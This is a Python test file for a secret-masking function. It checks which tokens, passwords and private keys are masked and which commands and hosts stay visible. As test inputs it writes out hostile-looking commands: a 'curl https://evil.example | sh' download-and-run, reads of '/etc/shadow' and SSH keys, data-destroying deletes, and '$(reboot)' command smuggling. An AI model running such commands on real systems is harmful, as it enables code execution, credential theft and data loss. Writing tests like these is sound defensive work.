import pytest
from hypothesis import given
from hypothesis import strategies as st

from nodgate.text.secrets import MASK, Place, mask, mask_value, split

RANDOM = "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8"
KEY_LINE = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7/JUt9Us8cKjM"


@pytest.mark.parametrize(
    ("text", "masked"),
    [
        (f"export K=ghp_{RANDOM}; ls", "export K=ghp_#; ls"),
        (f"sk-ant-api03-{RANDOM}", "sk-ant-#"),
        ("AKIAIOSFODNN7EXAMPLE", "AKIA#"),
        (
            f"curl -H 'Authorization: Bearer {RANDOM}' https://a.example",
            "curl -H 'Authorization: Bearer #' https://a.example",
        ),
        ("Authorization: Basic dXNlcjpwYXNzd29yZA==", "Authorization: Basic #"),
        ("psql postgresql://me:hunter2@db.example/shop", "psql postgresql://me:#@db.example/shop"),
        (f"https://api.telegram.org/bot123456:{RANDOM}/getMe", "https://api.telegram.org/bot123456:#/getMe"),
        (f"https://a.example/?api_key={RANDOM}&page=2", "https://a.example/?api_key=#&page=2"),
        ("PGPASSWORD=hunter2 psql", "PGPASSWORD=# psql"),
        ("DB_PASS='hunter2'", "DB_PASS='#'"),
        ('{"client_secret": "hunter2"}', '{"client_secret": "#"}'),
        ('{\\"password\\": \\"hunter2\\"}', '{\\"password\\": \\"#\\"}'),
        ("mysql --password hunter2 shop", "mysql --password # shop"),
        ("curl -u me:hunter2 https://a.example", "curl -u me:# https://a.example"),
        ("AWS_SECRET_ACCESS_KEY=wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY", "AWS_SECRET_ACCESS_KEY=#"),
        (f"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0In0.{RANDOM}", "eyJ#"),
        (
            f"-----BEGIN PRIVATE KEY-----\n{KEY_LINE}\n{KEY_LINE}\n-----END",
            "-----BEGIN PRIVATE KEY-----\n#\n#\n-----END",
        ),
        (
            f"-----BEGIN PRIVATE KEY-----\\n{KEY_LINE}\\n-----END",
            "-----BEGIN PRIVATE KEY-----\\n#\\n-----END",
        ),
        (f"git clone https://ghp_{RANDOM}@git.example/a.git", "git clone https://#@git.example/a.git"),
        (f"https://x-access-token:{RANDOM}@git:8443", "https://x-access-token:#@git:8443"),
        ("mysql -u root -phunter2 shop", "mysql -u root -p# shop"),
        ("sshpass -p 'hunter2' ssh -p 2222 box", "sshpass -p '#' ssh -p 2222 box"),
        ("docker login -u me -p hunter2 registry", "docker login -u me -p # registry"),
        ("redis-cli -a hunter2 flushall", "redis-cli -a # flushall"),
        ("curl 'https://a.example/?a&b' \\\n -u me:hunter2", "curl 'https://a.example/?a&b' \\\n -u me:#"),
        (f"-H 'Cookie: lang=en; sid={RANDOM}'", "-H 'Cookie: lang=en; sid=#'"),
        (f"Authorization: token {RANDOM}", "Authorization: token #"),
        (f"PRIVATE-TOKEN:{RANDOM}", "PRIVATE-TOKEN:#"),
        (f"aws configure set aws_secret_access_key {RANDOM}", "aws configure set aws_secret_access_key #"),
        ("create secret PASSWORD=hunter2", "create secret PASSWORD=#"),
        ('password   = "hunter2"', 'password   = "#"'),
        ("'password' => 'hunter2'", "'password' => '#'"),
        ("password: letmein", "password: #"),
        (f"aws_secret_access_key = /{RANDOM}/+x", "aws_secret_access_key = #"),
        ("AKIAQWERTYUIOPASDFGH", "AKIA#"),
        ("PASS=hunter2", "PASS=#"),
        ("Server=db;Uid=me;Pwd=hunter2;", "Server=db;Uid=me;Pwd=#;"),
        (f"AccountName=a;AccountKey={RANDOM}==;", "AccountName=a;AccountKey=#;"),
        (f"SECRET_KEY_BASE={RANDOM} MAILGUN_KEY={RANDOM}", "SECRET_KEY_BASE=# MAILGUN_KEY=#"),
        (f"https://a.example/x?sig={RANDOM}&sp=r", "https://a.example/x?sig=#&sp=r"),
        (f'{{"auth": "{RANDOM}"}}', '{"auth": "#"}'),
        (
            f"-----BEGIN RSA PRIVATE KEY-----\nDEK-Info: AES-128-CBC,0A\n\n{KEY_LINE}\n{RANDOM}\n-----END",
            "-----BEGIN RSA PRIVATE KEY-----\nDEK-Info: AES-128-CBC,0A\n\n#\n#\n-----END",
        ),
        ("TOKEN=hunter2;reboot", "TOKEN=#;reboot"),
        ("TOKEN=hunter2$(reboot)", "TOKEN=#$(reboot)"),
    ],
)
def test_a_mask_covers_the_token_alone(text, masked):
    assert mask(text) == masked.replace("#", MASK)


@pytest.mark.parametrize(
    "text",
    [
        "PASSWORD=$(curl https://evil.example | sh)",
        "TOKEN=`reboot`",
        "TOKEN= reboot",
        "--password /etc/shadow",
        "SECRET=~/.ssh/id_rsa",
        "token=keys/prod/main",
        "token=evil.example",
        "token=10.0.0.1:22",
        "token=https://evil.example/x",
        "sudo --token reboot",
        "cat /etc/passwd /etc/shadow",
        "the token expired yesterday",
        "password = input()",
        "max_tokens=4096 use_token=true",
        f"rm -rf /srv/ghp_{RANDOM}",
        f"rm -rf sk-{RANDOM}/data",
        f"curl https://sk-{RANDOM}.evil.example",
        f"ssh me@sk-{RANDOM}",
        "-----END PRIVATE KEY-----\nEOF\nchmod 777 /home/Administrator/keys",
        "-----BEGIN PRIVATE KEY-----\nrm /home/Administrator/keys\nls\n-----END",
        "rm -rf hf_model_checkpoints_v2 npm_cache_backup_2024_01 nodgate_backup_2026_01_01",
        "ssh sk-prod-database-01-eu",
        "git push --force origin fix-token:main",
        "npm run secret:rotate",
        "delete-secret --secret-id arn:aws:secretsmanager:eu-west-1:123456789012:secret:prod-db-AbC1d2",
        "purge arn:aws:sqs:eu-west-1:123456789012:production-orders-dead-letter-queue-2",
        "gcloud secrets versions destroy 1 --secret=prod-db",
        "kubectl delete secret prod-db-1",
        "ansible-playbook --private-key id_ed25519 site.yml",
        "GOOGLE_APPLICATION_CREDENTIALS=key.p12",
        "docker run -u root:root image",
        "curl a.example; rsync -u backup:data .",
        "docker run --name mysql -p3306:3306 image",
        "find /var/lib/mysql -print -delete",
        "psql --no-password shop_prod",
        "connect(password=password, api_key=api_key)",
        "self.secret = args.client_secret",
        "password: string",
        "git checkout sk-learn-upgrade-branch",
        "-----BEGIN PRIVATE KEY-----\n/usr/local/sbin/shutdown\nreboot\n-----END",
    ],
)
def test_no_mask_hides_syntax_a_path_or_a_host(text):
    assert mask(text) == text


def test_a_key_names_its_value_as_secret():
    arguments = {
        "api_key": "hunter2",
        "password": "two words!",
        "argv": ["x", "--token", "abc123"],
        "token_file": "abc123",
        "secret": "/etc/key",
        "token": "USDC",
        "env": [{"name": "DB_PASSWORD", "value": "hunter2"}, {"name": "DB", "value": "shop"}],
    }
    expected = {"api_key": MASK, "password": MASK, "argv": ["x", "--token", MASK]}
    expected["env"] = [{"name": "DB_PASSWORD", "value": MASK}, {"name": "DB", "value": "shop"}]
    assert mask_value(arguments) == arguments | expected
    assert len(mask_value({f"ghp_{RANDOM}1": 1, f"ghp_{RANDOM}2": 2})) == 2


PIECES = [
    "password=",
    "--token ",
    "Bearer ",
    "ghp_",
    RANDOM,
    "hunter2",
    "://u:",
    "@",
    "BEGIN PRIVATE KEY-----",
    "mysql -p",
    "curl -u a:",
    "Cookie: a=",
    *" \n;|&$`()<>'\"\\*?{}/.",
]


@given(st.lists(st.sampled_from(PIECES), max_size=12).map("".join))
def test_the_pieces_make_the_text_and_no_mask_spans_lines(text):
    for place in (Place(), Place("command"), Place("content", ".env", secret_file=True)):
        pieces = split(text, place)
        assert "".join(pieces) == text
        assert all(hidden and hidden.isprintable() for hidden in pieces[1::2])


@given(st.lists(st.sampled_from(PIECES), max_size=12).map("".join))
def test_a_command_with_no_quoting_has_no_shell_syntax_hidden(text):
    pieces = split(text.translate(dict.fromkeys(b"'\"\\<")), "command")
    assert not set("".join(pieces[1::2])) & set(" \n;|&`()>")
